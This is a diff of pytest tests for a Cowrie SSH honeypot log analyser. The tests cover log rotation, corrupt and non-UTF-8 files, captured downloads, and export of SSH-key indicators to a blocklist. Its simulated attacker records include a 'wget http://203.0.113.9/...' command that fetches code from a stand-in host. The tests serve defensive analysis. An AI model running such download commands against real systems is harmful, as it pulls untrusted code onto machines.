@@ -98,8 +98,8 @@ def test_a_log_that_was_rewritten_is_indexed_again(tmp_path):
 def cowrie_lines(session, minute):
     common = {"session": session, "src_ip": "198.51.100.7", "sensor": "pot"}
     records = [
-        {"eventid": "cowrie.session.connect", "dst_ip": "192.0.2.1", "dst_port": 2222},
-        {"eventid": "cowrie.login.success", "username": "root", "password": "123"},
+        {"eventid": "cowrie.session.connect", "dst_ip": "192.0.2.1", "format": "%(src_ip)s"},
+        {"eventid": "cowrie.login.success", "username": "root", "password": "123", "key": None},
         {"eventid": "cowrie.session.params", "arch": "linux-x64-lsb", "message": []},
         {"eventid": "cowrie.command.input", "input": f"wget http://203.0.113.9/{session}"},
         {"eventid": "cowrie.session.file_download.failed", "url": f"http://203.0.113.9/{session}"},
@@ -126,6 +126,13 @@ def test_cowries_logs_are_read_as_they_are(tmp_path, capsys):
     assert capsys.readouterr().err == ""
 
 
+def test_copied_logs_are_read_in_the_order_of_their_events(tmp_path):
+    lines = cowrie_lines("c1", 1).splitlines(True)
+    (tmp_path / "cowrie.json").write_bytes(b"".join(lines[3:]))
+    (tmp_path / "cowrie.json.2025-02-28").write_bytes(b"".join(lines[:3]))
+    assert listed(tmp_path)[0]["start"] == "2025-03-01T00:01:00Z"
+
+
 def test_a_log_that_is_gzipped_later_is_not_counted_twice(tmp_path):
     write_visit(tmp_path, "a1", "id")
     before, log = listed(tmp_path), tmp_path / "events.jsonl"
@@ -142,12 +149,40 @@ def test_a_file_or_line_that_cannot_be_read_is_named_every_time(tmp_path, capsys
     write_visit(tmp_path, "a2", "id", at=9)
     (tmp_path / "cowrie.json.1.gz").write_bytes(b"this is no gzip")
     (tmp_path / "cowrie.json.2.gz").write_bytes(gzip.compress(cowrie_lines("c1", 1))[:-6])
+    (tmp_path / "cowrie.json.3").write_bytes(cowrie_lines("c3", 3).replace(b"\n", b"\r"))
+    (tmp_path / "cowrie.json.4").write_text(cowrie_lines("c4", 4).decode(), "utf-16")
     for _ in range(2):
         assert ids(tmp_path) == "a1 a2 c1"
         said = capsys.readouterr().err
         assert "events.jsonl: skipped lines that are no events: 2, the first is line 5" in said
         assert "cowrie.json.1.gz: cannot be read" in said
         assert "cowrie.json.2.gz: cannot be read" in said
+        assert said.count("is not UTF-8 with one event a line") == 2
+
+
+def test_cowries_downloads_are_found_from_its_log(tmp_path):
+    (downloads := tmp_path / "lib/cowrie/downloads").mkdir(parents=True)
+    (downloads / ("a" * 64)).write_text("#!/bin/sh\n")
+    (tmp_path / "log").mkdir()
+    log = tmp_path / "log/cowrie"
+    write_visit(log, "a1", events.FileDownloaded("", "", "a" * 64, False))
+    assert "sh script" in run("files", "--data-dir", log)
+
+
+def test_a_host_key_that_ssh_has_noted_is_no_indicator(tmp_path):
+    key = "ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAIOMqqnkVzrm0SdG6UOoqKLsabgH5C9okWi0dh2l9GKJ"
+    (tmp_path / "captures").mkdir()
+    (tmp_path / "captures" / ("a" * 64)).write_text(f"|1|c2E=|aA== {key}1\necho {key}2\n")
+    write_visit(tmp_path, "a1", events.FileDownloaded("/f", "", "a" * 64, False))
+    flags = "--format", "blocklist", "--type", "ssh_key", "--data-dir", tmp_path
+    assert run("export", "indicators", *flags) == f"{key}2\n"
+
+
+def test_a_word_that_a_known_script_writes_to_a_file_is_no_news(tmp_path):
+    for name, size in (("a1", 9), ("a2", 9), ("a3", 900)):
+        saved = events.FileDownloaded("/tmp/f", "", name, False, size=size)
+        write_visit(tmp_path, name, "echo x > /tmp/f", saved, at=int(name[1]) * 10)
+    assert news(tmp_path) == {"a1": ["script"], "a2": [], "a3": ["file"]}
 
 
 def test_a_log_of_format_1_still_reads(tmp_path):
